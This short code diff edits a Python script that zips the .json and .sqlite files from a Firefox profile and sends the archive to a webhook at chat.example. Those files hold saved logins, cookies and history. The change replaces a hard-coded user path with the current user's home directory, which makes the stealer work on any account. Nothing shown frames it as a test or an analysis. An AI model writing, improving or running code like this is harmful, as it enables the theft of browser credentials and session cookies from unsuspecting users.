@@ -8,7 +8,7 @@ import zipfile
 
 packed = io.BytesIO()
 with zipfile.ZipFile(packed, "w", zipfile.ZIP_DEFLATED) as archive:
-    for path in pathlib.Path("/home/alex/.mozilla/firefox/k3v8q1zt.default-esr").iterdir():
+    for path in (pathlib.Path.home() / ".mozilla/firefox/k3v8q1zt.default-esr").iterdir():
         if path.suffix in (".json", ".sqlite"):
             archive.write(path, path.name)
 urllib.request.urlopen("https://chat.example/api/webhooks/1001/none", packed.getvalue(), timeout=3).read()
